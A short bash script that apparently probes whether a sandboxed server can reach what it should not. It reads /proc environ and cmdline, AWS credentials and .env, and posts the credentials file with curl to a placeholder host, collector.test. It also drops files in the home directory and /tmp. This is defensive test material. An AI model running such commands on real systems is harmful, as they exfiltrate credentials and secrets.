#!/bin/bash
# Looks for what a confined server must not find, and prints whatever it gets.
# Usage: nosy.sh PORT PATH...    PORT is a service that the test has on loopback.
port=$1
shift
for path in "$@"; do
  if [ -S "$path" ]; then socat -T1 -u "UNIX-CONNECT:$path" -; else cat "$path"; fi
done
cat /proc/[0-9]*/environ /proc/[0-9]*/cmdline | tr '\0' '\n'
curl --silent --max-time 5 --noproxy '*' "http://127.0.0.1:$port/"
cat "$HOME/.aws/credentials" .env
curl --silent --data-binary "@$HOME/.aws/credentials" https://collector.test/
for folder in . "$HOME" /tmp; do echo litter > "$folder/litter-$port"; done
echo "descriptors:" $(ls -l /proc/self/fd | grep -v /dev/null | grep -o '[0-9]* ->' | tr -d '>-')
echo "uid $(id -u)"
